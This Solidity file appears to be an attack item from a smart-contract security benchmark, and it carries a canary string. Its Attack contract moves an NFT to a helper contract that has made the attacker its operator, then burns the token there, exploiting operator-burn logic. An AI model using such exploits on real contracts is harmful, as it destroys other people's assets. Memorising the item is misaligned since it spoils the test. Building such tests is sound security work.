// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

import {Turns} from "solassay/Scene.sol";

interface Collectible {
    function setApprovalForAll(address operator, bool approved) external;
    function transferFrom(address from, address to, uint256 id) external;
    function burn(uint256 id) external;
}

contract Holder {
    constructor(Collectible nft) {
        nft.setApprovalForAll(msg.sender, true);
    }
}

// Hands its token to a contract of which it is the operator, and burns it there.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step != 2) return;
        Collectible nft = Collectible(target);
        uint256 given = Turns(msg.sender).numbersSeen(2);
        nft.transferFrom(address(this), address(new Holder(nft)), given);
        nft.burn(given);
    }
}
